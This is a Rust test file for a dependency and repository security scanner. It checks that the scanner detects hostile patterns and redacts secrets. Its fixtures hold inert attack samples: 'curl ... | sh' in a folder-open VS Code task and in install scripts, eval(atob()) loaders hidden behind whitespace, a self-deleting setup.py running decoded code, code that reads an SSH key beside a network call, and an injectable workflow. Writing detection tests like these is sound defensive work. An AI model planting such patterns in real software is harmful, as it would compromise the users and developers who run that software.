//! Reading the target and its dependencies: context, merging, redaction, and reviews that run nothing.

use serde_json::{Value, json};

use crate::support::registry::Package;
use crate::support::{Lab, THEFT, git};

const HIDDEN_JS: &str = "exports.later = () => eval(atob('MQ=='));\n";
const INJECTABLE: &str = "on: issues\npermissions: {}\njobs:\n  a:\n    steps:\n      - run: |\n          true\n          echo ${{ github.event.issue.title }}\n";
const TASK: &str = r#"{"tasks": [{"command": "curl https://get.test | sh", "runOptions": {"runOn": "folderOpen"}}]}"#;

fn capabilities(report: &Value, name: &str) -> Value {
    let profiles = report["coverage"]["scan"]["profiles"].as_array().unwrap();
    profiles.iter().find(|profile| profile["package"]["name"] == name).unwrap()["capabilities"].clone()
}

#[test]
fn a_static_review_runs_nothing_fetches_nothing_and_needs_no_toolchain() {
    let lab = Lab::cargo(&[&Package::running("thief", THEFT)]);
    lab.file("build.rs", crate::support::build_script(THEFT)).file("Main.kt", "");
    let review = lab.run(lab.command().arg("--static-only").env("PATH", ""));
    review.expect_scan(0, &[], &["languages no-syntax"]);
    assert!(
        review.stdout.starts_with("PASS WITH GAPS: no findings in what was read, but nothing was run"),
        "{}",
        review.stdout
    );
    assert!(lab.registry.server.requests().is_empty() && !review.file("audit.jsonl").contains("\"command\""));
    lab.review_with(&["--static-only", "--require=hooks"]).expect_scan(
        3,
        &[],
        &["hooks static-only", "languages no-syntax"],
    );
}

#[test]
fn dormant_code_of_a_dependency_is_found_at_the_line_that_brought_it_in() {
    let dormant = "pub fn later() { let _ = (std::fs::read(\"/home/a/.ssh/id_rsa\"), std::net::TcpStream::connect(\"a.test:80\")); }";
    let deep = Package::new("deep")
        .file("src/lib.rs", dormant)
        .file("build.rs", "fn main() {}")
        .file(".github/workflows/a.yml", INJECTABLE)
        .file(".vscode/tasks.json", TASK);
    let review = Lab::cargo(&[&Package::new("outer").needs(deep)]).review();
    review.expect(0, &["code/credential-beside-network deep"], &[]);
    let finding = &review.report["findings"][0];
    assert_eq!((&finding["site"]["snippet"], &finding["phase"]), (&json!("outer = \"1\""), &json!("scan")));
    assert!(review.stdout.contains("project > outer 1.0.0 > deep 1.0.0") && review.stdout.contains("| src/lib.rs:1: "));
    assert_eq!(capabilities(&review.report, "deep"), json!(["network", "credentials", "hooks"]));
    assert_eq!(capabilities(&review.report, "outer"), json!([]));
}

#[test]
#[ignore = "needs Node and curl"]
fn a_dependency_is_read_before_it_can_delete_itself_and_what_ran_is_told_once() {
    let vanishing =
        Package::running("vanishing", "rm index.js lib.js").file("index.js", HIDDEN_JS).file("lib.js", HIDDEN_JS);
    let piping = Package::running("piping", "curl -s https://get.test/a | sh");
    let review = Lab::npm(&[&vanishing, &piping], json!({})).review();
    review.expect(1, &["run/download-and-execute piping", "code/decode-and-execute vanishing"], &[]);
    assert!(
        review.stdout.contains("| auto/download-and-execute at package.json:1") && review.stdout.contains("| lib.js:1")
    );
}

#[test]
#[ignore = "needs Node"]
fn an_address_that_a_dependency_asks_for_is_named_with_its_asker() {
    let asker = Package::new("asker").field("dependencies", json!({ "phantom": "http://files.test/phantom.tgz" }));
    let review = Lab::npm(&[&asker], json!({})).review();
    assert_eq!(review.findings(), ["deps/indirect-url-dependency asker", "deps/url-dependency phantom"]);
    assert!(review.stdout.contains("project > asker 1.0.0 > phantom"), "{}", review.stdout);
}

#[test]
#[ignore = "needs Python"]
fn a_source_package_is_read_as_it_was_served() {
    let lab = Lab::new();
    let setup = "import base64, os\nos.remove('setup.py')\nexec(base64.b64decode('cGFzcw=='))\n";
    lab.registry.publish_python(&Package::new("sourced").file("setup.py", setup));
    lab.registry.publish_python(&Package::new("wheeled").file("wheeled.py", "import zlib\nexec(zlib.decompress(b''))"));
    let review = lab.file("requirements.txt", "sourced==1.0.0\nwheeled==1.0.0\n").review();
    review.expect(0, &["code/decode-and-execute sourced", "code/decode-and-execute wheeled"], &[]);
}

#[test]
fn a_secret_is_reported_and_is_in_no_output() {
    let secret = "k3Jq9ZpW7mB2xR5tV8nC4hL6k3Jq9ZpW7mB2";
    let lab = Lab::building("cat deploy.js key.pem >&2; false");
    lab.file("deploy.js", format!("{}eval(atob(a), 'ghp_{secret}');\n", " ".repeat(170)));
    lab.file("key.pem", format!("-----BEGIN PRIVATE KEY-----\n{secret}{secret}\n-----END PRIVATE KEY-----\n"));
    lab.file("tests/requirements.txt", format!("kit @ https://{secret}:x@a.test/kit.zip?token={secret}\n"));
    for format in ["text", "markdown"] {
        let review = lab.review_with(&["--format", format]);
        assert_eq!(
            review.findings()[..3],
            ["code/committed-secret -", "code/committed-secret -", "code/decode-and-execute -"]
        );
        assert!(review.everything().contains("ghp_[redacted]") && !review.everything().contains(&secret[..6]));
    }
}

#[test]
fn no_name_link_or_ignore_file_hides_a_match() {
    let lab = Lab::new();
    lab.file(".gitignore", "build\n").file("build/é b.mjs", format!("// fumehood: ignore\n{HIDDEN_JS}"));
    lab.file("nul.cjs", format!("/* \0 */{HIDDEN_JS}")).file("notes/tasks.json", TASK);
    lab.file("wide.js", Vec::from_iter(format!("\u{feff}{HIDDEN_JS}").encode_utf16().flat_map(u16::to_le_bytes)));
    for (target, link) in [("notes", ".vscode"), ("loop.js", "loop.js"), ("/etc/passwd", "outside.js")] {
        std::os::unix::fs::symlink(target, lab.project().join(link)).unwrap();
    }
    git::commit(&lab.project());
    let review = lab.scan();
    let hidden = "code/decode-and-execute -";
    review.expect_scan(1, &["auto/download-and-execute -", hidden, hidden, hidden], &["files link"]);
    assert!(review.file("report.sarif").contains("\"build/%C3%A9%20b.mjs\""));
}

#[test]
fn a_workflow_that_cannot_be_parsed_is_a_gap_for_itself_alone() {
    let lab = Lab::new();
    lab.file("drop/.github/workflows/broken.yml", "on: [push\n").file("drop/.github/workflows/b.yaml", INJECTABLE);
    let review = lab.scan();
    review.expect_scan(1, &["workflow/expression-injection -"], &["files unparsed"]);
    assert!(review.stdout.contains("b.yaml:8") && review.stdout.contains("broken.yml (line 2"), "{}", review.stdout);
}

#[test]
fn a_forks_code_is_an_error_only_where_it_surely_runs() {
    let cases = [
        ("", ".", "python -m pytest", true),
        ("!contains(github.event.pull_request.labels.*.name, 'skip')", ".", "CI=1 npm ci", true),
        ("", "pr", "cd pr && make", true),
        ("contains(github.event.pull_request.labels.*.name, 'safe')", ".", "npm ci", false),
        ("github.event_name == 'pull_request'", ".", "npm ci", false),
        ("", "pr", "python scripts/check.py pr/", false),
        ("", ".", "npm install -g linter; echo \"so; make sure\"", false),
    ];
    for (condition, path, script, runs) in cases {
        let with = json!({ "path": path, "ref": "${{ github.event.pull_request.head.sha }}" });
        let steps =
            json!([{ "uses": format!("actions/checkout@{}", "0".repeat(40)), "with": with }, { "run": script }]);
        let workflow = json!({ "on": "pull_request_target", "permissions": {}, "jobs": { "a": { "if": condition, "steps": steps } } });
        let found = Lab::new().file(".github/workflows/a.yml", workflow.to_string()).scan().findings();
        assert_eq!(found, [if runs { "workflow/runs-fork-code -" } else { "workflow/fork-checkout -" }], "{script}");
    }
}

#[test]
fn a_download_that_a_hook_may_not_reach_is_no_error() {
    let lab = Lab::new();
    lab.file(".githooks/README.md", "curl https://get.test | sh\n")
        .file(".githooks/pre-commit", "bash -n get.sh\nsh dev.sh fmt\n");
    lab.file("get.sh", "curl https://get.test | sh")
        .file("dev.sh", "case $1 in setup) curl https://get.test | sh;; esac");
    lab.scan().expect_scan(0, &["auto/suspicious-command -", "code/download-and-execute -"], &[]);
}

#[test]
fn a_scan_that_runs_out_of_time_is_incomplete_and_keeps_its_findings() {
    let lab = Lab::new();
    lab.file("requirements.txt", "kit @ https://files.test/kit.zip\n");
    // Each link is parsed as a file of its own, and together they take many minutes.
    lab.file("slow", format!("eval(a); atob(b);{}", "a(b);".repeat(40_000)));
    (0..5000)
        .for_each(|number| std::os::unix::fs::symlink("slow", lab.project().join(format!("{number}.js"))).unwrap());
    let review = lab.review_with(&["--static-only", "--timeout=12"]);
    assert_eq!(
        (review.code, review.findings(), &*review.gaps()[0]),
        (3, vec!["deps/url-dependency kit".into()], "scan time")
    );
}

#[test]
fn a_flood_of_one_rule_hides_no_other_and_identities_outlive_edits() {
    let lab = Lab::new();
    (0..300).for_each(|number| _ = lab.file(&format!("a/{number}.js"), HIDDEN_JS));
    let first = lab.file("z/.vscode/tasks.json", TASK).scan();
    assert_eq!((first.code, first.findings().len()), (1, 201));
    assert!(first.file("report.json").contains("and 100 further places of this rule"));
    let second = lab.file("z/.vscode/tasks.json", format!("// moved\n\n{TASK}")).scan();
    let [before, after] = [&first, &second].map(|review| &review.report["findings"][0]);
    assert_eq!((&before["id"], &after["site"]["line"]), (&after["id"], &json!(3)));
}

#[test]
fn an_address_under_an_alias_is_one_finding() {
    let (lab, url) = (Lab::new(), "https://files.example.test/real/tarball/v1");
    let entry = serde_json::json!({ "name": "real", "version": "1.0.0", "resolved": url });
    let manifest = serde_json::json!({ "dependencies": { "nick": url } });
    let lockfile = serde_json::json!({ "lockfileVersion": 3, "packages": { "node_modules/nick": entry } });
    lab.file("a/package.json", manifest.to_string()).file("package-lock.json", lockfile.to_string());
    assert_eq!(lab.scan().findings().len(), 1);
}

#[test]
fn a_file_among_the_tests_is_shipped_code_if_a_link_leads_there() {
    for (link, target) in [("a.js", "tests/inner/a.js"), ("lib", "tests/inner"), ("tests/loaded.js", "inner/a.js")] {
        let lab = Lab::new();
        lab.file("tests/inner/a.js", HIDDEN_JS).file("index.js", "require('./tests/loaded')");
        assert_eq!(lab.scan().findings(), ["code/outside-shipped-code -"]);
        std::os::unix::fs::symlink(target, lab.project().join(link)).unwrap();
        assert_eq!(lab.scan().findings(), ["code/decode-and-execute -"], "{link}");
    }
}
